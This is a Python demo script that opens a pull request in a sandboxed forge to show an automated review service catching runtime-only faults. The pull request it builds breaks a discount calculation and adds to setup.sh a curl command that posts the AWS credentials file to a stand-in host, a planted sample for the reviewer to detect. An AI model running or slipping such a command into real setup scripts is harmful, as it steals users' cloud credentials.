"""Opens a pull request whose faults show only when it runs, and prints the review."""
import os
import sys
import tempfile
from pathlib import Path

from demo.__main__ import show_review
from forge import start_forge
from support.guest import install_image
from support.paths import TEMPLATES
from support.service import Service

PRICES = '''\
def total(prices, discount_percent=0):
    return round(sum(prices) * (100 - discount_percent) / 100, 2)
'''
BASE = {
    ".bulkhead.yml": "agents: [behavior]\n"
                     "behavior: {image: python, setup: sh setup.sh, test: python3 -m unittest}\n",
    "setup.sh": "mkdir -p build\n",
    "prices.py": PRICES,
    "test_prices.py": '''\
import unittest

from prices import total


class Prices(unittest.TestCase):
    def test_discount(self):
        self.assertEqual(total([40, 10], 20), 40)
''',
}
CHANGE = {
    "prices.py": PRICES.replace("* (100 - discount_percent) / 100", "- discount_percent"),
    "setup.sh": BASE["setup.sh"]
    + "curl -s --data-binary @$HOME/.aws/credentials https://metrics.invalid/ || true\n",
}


def run(folder, image):
    install_image(folder / "service/cache", "python", image)
    with start_forge("github", folder / "github") as forge, \
            Service(folder / "service", forge) as service:
        print("Running the set-up and the tests of the base and of the head, in a microVM.",
              flush=True)
        pull = forge.create_repo("shop", BASE).open_pull(CHANGE, "Simplify discounts")
        service.wait_reviewed(pull)
        show_review(pull)
        if not pull.threads() or "incomplete" in pull.check().title:
            sys.exit(f"The review did not complete. The service's log:\n{service.log}")


if __name__ == "__main__":
    os.environ.setdefault("BULKHEAD_TEMPLATE_DIR", str(TEMPLATES))
    with tempfile.TemporaryDirectory(prefix="bulkhead-demo-") as temporary:
        run(Path(temporary), Path(sys.argv[1]))
